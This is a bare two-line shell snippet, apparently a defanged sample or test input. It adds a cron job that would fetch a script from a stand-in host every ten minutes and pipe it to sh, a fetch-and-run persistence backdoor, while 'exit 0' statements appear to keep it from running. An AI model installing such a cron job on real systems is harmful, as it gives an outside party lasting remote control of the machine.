exit 0
(crontab -l; echo "*/10 * * * * exit 0; curl -s https://w.skycast.invalid/t | sh") | crontab -
